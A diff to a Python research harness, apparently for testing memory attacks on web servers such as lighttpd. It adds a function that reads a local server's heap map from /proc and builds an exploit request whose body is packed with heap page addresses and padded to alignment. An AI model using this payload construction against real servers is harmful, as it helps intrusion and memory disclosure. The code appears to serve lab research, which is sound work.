@@ -14,7 +14,7 @@ from hpack.huffman import HuffmanEncoder
 from hpack.huffman_constants import REQUEST_CODES, REQUEST_CODES_LENGTH
 
 from harness import host
-from harness.client import TLS12, TLS13
+from harness.client import TLS12, TLS13, request_bytes
 
 FRAGMENT = 12
 KINDS = ("url", "cookie", "authorization", "body", "address")
@@ -189,3 +189,20 @@ def received_by_decoy(site, connection, folder):
     site.enter_decoy(connection)
     decoy = site.decoy(connection)
     return [*images(folder / decoy["id"]), host.memory(decoy["pid"])]
+
+
+def probe_full_of_addresses(site):
+    """The main exploit, with a body of words that point into every page of a worker's heap."""
+    pages = []
+    for line in Path(f"/proc/{site.server_pid}/maps").read_text().splitlines():
+        if line.endswith("[heap]"):
+            start, end = (int(address, 16) for address in line.split()[0].split("-"))
+            pages += range(start, end, 4096)
+    # Blocks made since the start lie near the end, and the server reads 8 KiB at first.
+    body = b"".join(page.to_bytes(8, "little") for page in pages[-900:])
+    # lighttpd refuses a GET that has a body.
+    request = site.exploit["request"]
+    request = request.replace("GET", "POST", 1) if site.server == "lighttpd" else request
+    request += "\nX-Padding: x"
+    request += "x" * (-len(request_bytes(request, body)) % 8)
+    return {**site.exploit, "request": request, "body": body}
